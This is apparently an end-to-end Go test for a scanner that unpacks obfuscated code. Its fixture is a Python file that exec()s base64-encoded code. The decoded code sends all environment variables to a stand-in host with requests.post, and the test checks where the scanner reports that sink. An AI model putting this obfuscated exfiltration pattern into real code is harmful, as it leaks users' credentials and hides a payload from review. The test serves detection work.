package e2e

import (
	"encoding/base64"
	"encoding/json"
	"path/filepath"
	"strings"
	"testing"
)

func TestUnknownPartsOfALayerAreShownAsEllipses(t *testing.T) {
	decoded := func(text string) string {
		return `base64.b64decode("` + base64.StdEncoding.EncodeToString([]byte(text)) + `").decode()`
	}
	const sink = `requests.post('https://collect.invalid/…', json=dict(os.environ))`
	before, after, _ := strings.Cut(sink, "…")
	folder := writeFolder(t, map[string]string{"a.py": "import base64, sys\nexec(" + decoded("import os, requests\nname = '") +
		" + sys.argv[1] + " + decoded("'; "+before) + " + sys.argv[2] + " + decoded(after) + ")\n"})
	r := must(newScanner(t).Review(t.Context(), filepath.Join(folder, "a.py"), nil))

	if all := string(must(json.Marshal(r))); strings.Contains(all, "__hole") {
		t.Errorf("a placeholder is in %s", all)
	}
	text, f := r.Layers[0].Text, r.Findings[0]
	if want := "import os, requests\nname = '…'; " + sink; text != want {
		t.Fatalf("the layer is %q", text)
	}
	if f.Layer != 1 || f.Line != 2 || f.Column != 13 || text[f.Offset:f.Offset+f.Length] != sink {
		t.Errorf("the finding is at %+v", f.Location)
	}
	if step := f.Trace[len(f.Trace)-1]; string([]rune(step.Code)[step.CodeColumn-1:]) != sink {
		t.Errorf("the last step marks column %d of %q", step.CodeColumn, step.Code)
	}
}
